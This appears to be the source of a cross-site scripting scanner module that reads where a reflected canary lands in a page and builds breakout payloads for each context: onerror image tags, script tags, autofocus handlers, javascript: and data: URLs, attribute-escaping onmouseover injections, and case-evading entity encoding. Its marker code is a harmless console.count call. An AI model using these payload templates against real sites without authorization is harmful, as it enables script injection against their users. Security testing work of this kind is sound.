import { decodeHTML } from 'entities';
import { type Context, contextAt, openedIn } from './context.ts';

const MOST_ECHOES = 12;
const MOST_BREAKOUTS = 5;
const ECHO_CHARS = 80;
const LINKS = /^(?:a href|area href|form action|(?:button|input) formaction|i?frame src)$/;
/** These ignore a `javascript:` address, and show any page that a `data:` one holds. */
const EMBEDS = /^(?:object data|embed src)$/;
const EVALUATED_STRING = /\b(?:eval|Function|set(?:Timeout|Interval))\(\s*["'`][^"'`\n]*$/;

/** A way for a value to run `code`. */
export interface Breakout {
  write(code: string): string;
  /** It is the whole value. Any other follows the true one. */
  whole?: boolean;
  /** It runs in a frame with an origin of its own. */
  apart?: boolean;
}

/** Does nothing but count in the console, where a tester can see it too. */
export const markerCode = (number: number): string => `console.count(${number})`;

export const withImage = (code: string): string => `<img src onerror=${code}>`;
export const withScript = (code: string): string => `<script>${code}</script>`;
const withFocus = (code: string): string => `<a tabindex=1 autofocus onfocus=${code}>.</a>`;

const after = (start: string, write: (code: string) => string): Breakout => ({ write: (code) => start + write(code) });

/** For a value that is put into capitals. Markup ignores case and script does not, so its letters become references. */
const caseless = (breakout: Breakout): Breakout => ({
  ...breakout,
  write: (code) => breakout.write(code.replace(/[a-z]/g, (letter) => `&#${letter.charCodeAt(0)};`)),
});

/** `echo` is what became of the canary's special characters. One that the canary lacked may survive. */
function survivors(echo: string, specials: string): (character: string) => boolean {
  return (character) => {
    const at = specials.indexOf(character);
    return at < 0 || echo.includes(specials.slice(at - 1, at + 1));
  };
}

function* inCode(before: string, echo: string, specials: string): Generator<Breakout> {
  const survives = survivors(echo, specials);
  const opened = openedIn(before);
  if (EVALUATED_STRING.test(before)) yield { write: (code) => code, whole: true };
  if (opened === '') {
    yield { write: (code) => code, whole: true };
    yield { write: (code) => `/-${code}-/a` };
  } else if (opened === '`') yield { write: (code) => `\${${code}}` };
  else if (opened === '//') yield { write: (code) => `\n${code}//` };
  else if (opened === '/*') yield { write: (code) => `*/${code}/*` };
  else if (survives(opened)) yield { write: (code) => `${opened}-${code}-${opened}` };
  else if (echo.includes(`\\${opened}`) && echo.includes('3\\4')) yield { write: (code) => `\\${opened}-${code}//` };
}

function* inAttribute(
  { tag, name, quote, before }: Extract<Context, { kind: 'attribute' }>,
  echo: string,
  { specials, base }: Planted,
): Generator<Breakout> {
  const survives = survivors(echo, specials);
  const isWhole = before.trim().toLowerCase() === base.toLowerCase();
  if (name.startsWith('on') || /^\s*javascript:/i.test(before)) yield* inCode(before, decodeHTML(echo), specials);
  if (name === 'srcdoc' && survivors(decodeHTML(echo), specials)('<')) yield after('', withImage);
  if (isWhole && LINKS.test(`${tag} ${name}`)) yield { write: (code) => `javascript:${code}`, whole: true };
  if (isWhole && `${tag} ${name}` === 'script src') yield { write: (code) => `data:,${code}`, whole: true };
  // A backslash means nothing to HTML, so a quote behind one still ends the attribute.
  if (quote === '' || survives(quote) || echo.includes(`\\${quote}`)) {
    if (survives('<') && survives('>')) yield after(`${quote}>`, withImage);
    yield { write: (code) => `x${quote} onmouseover=${code} x=${quote}` };
  }
  if (isWhole && EMBEDS.test(`${tag} ${name}`))
    yield { write: (code) => `data:text/html,${withScript(code)}`, whole: true, apart: true };
}

function* inContext(context: Context, echo: string, planted: Planted): Generator<Breakout> {
  const hasTags = survivors(echo, planted.specials)('<');
  switch (context.kind) {
    case 'text':
      if (hasTags) yield* [withImage, withScript, withFocus].map((write) => after(context.closer, write));
      return;
    case 'tag':
      return yield { write: (code) => ` onmouseover=${code} x` };
    case 'script':
      if (hasTags) yield after('</script>', withImage);
      return yield* inCode(context.before, echo, planted.specials);
    case 'attribute':
      return yield* inAttribute(context, echo, planted);
  }
}

/** A canary as it was sent: `base`, then `marker`, then `specials`. */
export interface Planted {
  base: string;
  marker: string;
  specials: string;
}

/** What could run script, going by where a canary stands in a page and by what is left of it there. */
export function breakoutsIn(html: string, planted: Planted): Breakout[] {
  const distinct = new Map<string, Breakout>();
  for (const { 0: echoed, index } of html.matchAll(new RegExp(planted.marker, 'gi')).take(MOST_ECHOES)) {
    const start = index + planted.marker.length;
    const echo = html.slice(start, start + ECHO_CHARS);
    for (const found of inContext(contextAt(html, index), echo, planted)) {
      const breakout = echoed === planted.marker ? found : caseless(found);
      distinct.set(breakout.write('a'), breakout);
    }
  }
  return [...distinct.values()].slice(0, MOST_BREAKOUTS);
}
